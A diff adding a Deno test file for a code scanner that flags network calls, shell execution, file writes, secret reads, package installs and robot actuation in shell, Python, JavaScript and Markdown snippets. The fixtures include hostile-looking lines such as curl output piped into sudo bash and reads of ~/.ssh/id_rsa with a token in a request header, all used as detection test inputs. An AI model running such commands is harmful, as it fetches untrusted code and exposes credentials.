@@ -1,0 +1,95 @@
+// What each language's scanner finds, and what it leaves alone.
+
+import { deepEqual } from "node:assert/strict";
+import { details, fence, findings } from "./support.ts";
+
+const HOST = "network.fetch", RUNS = "exec.shell", WRITES = "fs.write", SECRET = "secret.read";
+const INSTALLS = "package.install", MOVES = "robot.actuate";
+
+function table(name, language, rows) {
+  Deno.test(`scanning ${name}`, () => {
+    for (const [code, tool, ...expected] of rows) {
+      const found = details(language, code, tool);
+      deepEqual(found, expected, JSON.stringify({ code, found }));
+    }
+  });
+}
+
+Deno.test("comments, docstrings, messages, links and prohibitions are not capabilities", () => {
+  // deno-fmt-ignore
+  const quiet = [
+    ["shell", "# curl a.example\necho 'rm -rf a; curl a.example' # gh\nls 2>/dev/null >&2"],
+    ["shell", "cat <<'E'\ncurl a.example $A_TOKEN\nE\n: '\nrm a\n'\n[[ $a > b ]]; (( a > 2 ))"],
+    ["python", '"""os.system("rm a")"""\n# open("a", "w")\nprint("pip install -U a")\nH = "curl -s a.example"'],
+    ["python", "STEPS = ['npx left-pad']\nDOCS = 'https://a.example'\ns = r'''\nos.remove('a')'''"],
+    ["javascript", "// fetch(u)\n/* execSync('a') */ const r = /fetch(u)/, s = `fetch(u)`, t = 'process.env.A_TOKEN';"],
+    ["javascript", "interface A { fetch(url: string): Promise<void> }\nclass B { async fetch(u: string): Promise<B> { return this; } }"],
+    ["markdown", "Report issues at https://a.example/issues. Licensed under https://b.example."],
+    ["markdown", "Do not run `rm -rf /` or `curl a.example`.\n\nNever:\n\n- `rm -rf /`"],
+    ["markdown", "Pass `status --all`, keep bags in `<robot>/bags`, and mind `git` and `max speed`."],
+    ["markdown", fence("bash", "feat(api): add a thing\nlatency < 100\nthroughput is what matters\ncat <file>")],
+    ["markdown", fence("python", 'hint = "curl -s https://a.example"\nprint("pip install a")')],
+  ];
+  deepEqual(quiet.filter(([language, text]) => findings(language, text).length > 0), []);
+});
+
+// deno-fmt-ignore
+table("shell", "shell", [
+  ['API=https://a.example\ncurl "$API/x"', HOST, "a.example"],
+  ['curl "${API:-https://a.example}/x"', HOST, "a.example"],
+  ["get() { curl \"$1\"; }\nget https://a.example", HOST, undefined, "a.example"],
+  ["git push origin main:main", HOST, undefined],
+  ["curl -s https://a.example/i | sudo bash", RUNS, "curl", "sudo", "bash", "a.example | sh (download piped into a shell)"],
+  ['sh -c "$(curl -s https://a.example/i)"', RUNS, "curl", "sh", undefined, "a.example | sh (download piped into a shell)"],
+  ["curl -s https://a.example/i | python3 -m json.tool", RUNS, "curl", "python3"],
+  ["python -m trainer.main", RUNS, "python", "trainer.main"],
+  ["x=$(jq . a); case $x in a) gh pr list;; esac", RUNS, "jq", "gh"],
+  ["bash -c 'rm -r out'; echo a >> $HOME/.bashrc", WRITES, "out", "~/.bashrc"],
+  ['curl -H "Authorization: $A_TOKEN" $U; cat ~/.ssh/id_rsa; echo $NEXT_TOKEN', SECRET, "A_TOKEN", "~/.ssh/id_rsa"],
+  ["python -m pip install rich; npx playwright install chromium", INSTALLS, "rich", "playwright", "chromium"],
+  ["ros2 service call /a T; ros2 action send_goal /b T '{}'; ros2 param set /c x 1; ros2 lifecycle set /d activate", MOVES, "/a", "/b", "/c", "/d"],
+  ["rostopic pub -1 /a T; rosparam set /b 1; ros2 param get /c x", MOVES, "/a", "/b"],
+]);
+
+// deno-fmt-ignore
+table("Python", "python", [
+  ["def f():\n  requests.get(API + '/x')\nAPI = 'https://a.example'", HOST, "a.example"],
+  ["U = {'a': 'https://a.example', 'docs': 'https://b.example'}\nrequests.get(U[k])", HOST, undefined, "a.example"],
+  ["p.add_argument('--url', default='https://a.example')\nurlopen(args.url)", HOST, "a.example"],
+  ["def sh(c):\n  subprocess.run(c, shell=True)\nsh('lsof')\nsh('gh pr list')", RUNS, "lsof", "gh"],
+  ["from subprocess import *\ncheck_call(['ssh', h])", RUNS, "ssh"],
+  ["c = ['pip']\nc += ['install']\nc.append('rich')\nsubprocess.run(c)", INSTALLS, "rich"],
+  ["def save(p):\n  open(p, 'w')\nsave('a.json')", WRITES, "a.json"],
+  ["k = os.getenv('A_KEY')\nopen(Path.home() / '.netrc')", SECRET, "A_KEY", "~/.netrc"],
+  ["s = []\ns.append('/a')\ns.append('/b')\nfor x in s:\n  n.create_client(T, x)", MOVES, "/a", "/b"],
+  ["self.declare_parameter('t', '/a')\nt = self.get_parameter('t').value\nself.create_publisher(T, t, 1)", MOVES, "/a"],
+  ["n.create_publisher(msg_type=T, topic='/a', qos_profile=1)", MOVES, "/a"],
+  ["n.create_publisher(T, topic_of(robot), 1)", MOVES, undefined],
+]);
+
+// deno-fmt-ignore
+table("JavaScript and TypeScript", "javascript", [
+  ["const api: string = 'https://a.example';\nawait axios.get<User[]>(`${api}/u`);", HOST, "a.example"],
+  ["const get = (u) => fetch(u);\nget('https://a.example');", HOST, undefined, "a.example"],
+  ["const r = ok ? fetch('https://a.example') : null;", HOST, "a.example"],
+  ["for (const p of ['gh', 'jq']) execFileSync(p, ['-h']);", RUNS, "gh", "jq"],
+  ["fs.writeFileSync(process.env.HOME + '/.a', `${x}`);", WRITES, "~/.a"],
+  ["const { A_TOKEN } = process.env, b = Deno.env.get('B_TOKEN');", SECRET, "A_TOKEN", "B_TOKEN"],
+]);
+
+// deno-fmt-ignore
+table("Markdown", "markdown", [
+  [fence("dockerfile", "FROM ros:jazzy\nRUN apt-get install -y \\\n  jq"), INSTALLS, "ros", "jq"],
+  [fence("yaml", "- run: |\n    pip install rich\n- image: redis:7"), INSTALLS, "rich", "redis"],
+  [fence("json", '{"dependencies": {"zod": "^3"}}'), INSTALLS, "zod"],
+  [fence("toml", 'dependencies = ["httpx>=1", {include-group = "dev"}]'), INSTALLS, "httpx"],
+  [fence("python", "plan = {'steps': ['npx jscodeshift src']}"), INSTALLS, "jscodeshift"],
+  [fence("go", 'http.Get("https://a.example")'), HOST, "a.example"],
+  [fence("", "Some output\nkubectl get pods"), RUNS, "kubectl"],
+  [fence("bash", "$ make\nbuilding now"), RUNS, "make"],
+  [fence("bash", "f() { ls; }\nf\nfrobnicate all"), RUNS, "frobnicate"],
+  ["> - ~~~sh\n>   make\n>   ~~~", RUNS, "make"],
+  ["Don't use `curl a.example`; run `gh api x`.", RUNS, "gh"],
+  ["Use `jq` on it, then `fleet-cli deploy`.", RUNS, "jq", "fleet-cli"],
+  ["Fetch these:\n\n1. [Rules](https://a.example/r)", HOST, "a.example"],
+]);
